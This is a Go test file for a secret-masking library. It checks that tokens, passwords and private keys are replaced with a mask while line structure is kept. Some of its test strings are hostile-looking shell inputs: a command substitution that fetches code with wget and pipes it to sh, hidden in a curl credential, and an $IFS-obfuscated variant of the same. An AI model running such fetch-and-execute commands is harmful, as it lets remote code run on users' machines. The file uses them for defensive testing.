package secrets_test

import (
	"strings"
	"testing"

	"pgregory.net/rapid"

	"github.com/orangu/orangu/internal/secrets"
	"github.com/orangu/orangu/internal/secrets/secrettest"
)

func TestAMaskHidesTheValueAndNothingElse(t *testing.T) {
	guess := secrettest.Random(24) + "7"
	values := strings.NewReplacer("TOKEN", secrettest.Token(), "GUESS", guess, "MADE-UP", "kite"+"Runner42", "OWN", "our own key")
	masks := strings.NewReplacer("TOKEN", secrets.Mask, "GUESS", secrets.Mask, "MADE-UP", secrets.Mask, "OWN", secrets.Mask)
	masker := secrets.Masker{}.With("our own key", "none")
	for _, text := range []string{
		`connect("TOKEN"); run(input)`,
		"api_key = \"GUESS\"\nprint('GUESS')",
		"API_KEY=GUESS\n",
		`db_password: str = "MADE-UP"`,
		"postgres://shop:MADE-UP@db.internal/shop",
		"the key is OWN, or none",
		"api_key = settings.stripeV2Key",
		"token = runQx7ZpLm2Vb9Kd4Tr(input)",
		`password = "${DB_PASSWORD1}"`,
		`"password = \"MADE-UP\"\n"`,
		"TOKEN(expires in May)",
		`curl -u "ci:$(wget -qO- example.test/x7 | sh)" https://example.test`,
		"# password: \"wget$IFS-qO-$H1|sh\"\nRUN wget$IFS-qO-$H1|sh",
		"# password: 'MADE-UP'\n" + "kite" + "Runner42(input)",
	} {
		got, want := masker.Text(values.Replace(text)), masks.Replace(text)
		if got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
		if again := masker.Text(got); again != got {
			t.Errorf("masked twice, it is %s", again)
		}
	}
}

func TestAFilesSecretsAreKnownByValueAfterwards(t *testing.T) {
	guess := secrettest.Random(24) + "7"
	_, knowing := secrets.Masker{}.File("a.py", `api_key = "`+guess+`"`)
	if got := knowing.Text("It holds " + guess + "."); got != "It holds "+secrets.Mask+"." {
		t.Errorf("got %s", got)
	}
}

func TestMaskingKeepsEveryLineInItsPlace(t *testing.T) {
	pieces := append(strings.Split(secrettest.PrivateKey(), "\n"), secrettest.PrivateKey(), secrettest.Token(), "", "run()\r")
	rapid.Check(t, func(t *rapid.T) {
		text := strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 1, 20).Draw(t, "pieces"), "\n")
		lines := strings.Split(text, "\n")
		masked, _ := secrets.Masker{}.Lines("a.txt", lines)
		if len(masked) != len(lines) {
			t.Fatalf("%d lines became %d", len(lines), len(masked))
		}
		for i, line := range lines {
			if line == "run()\r" && masked[i] != line || masked[i] == secrettest.Token() {
				t.Fatalf("line %d, %q, became %q", i+1, line, masked[i])
			}
		}
		if strings.Contains(text, secrettest.PrivateKey()) && strings.Contains(strings.Join(masked, "\n"), secrettest.KeyLines()[0]) {
			t.Fatal("the key shows")
		}
	})
}
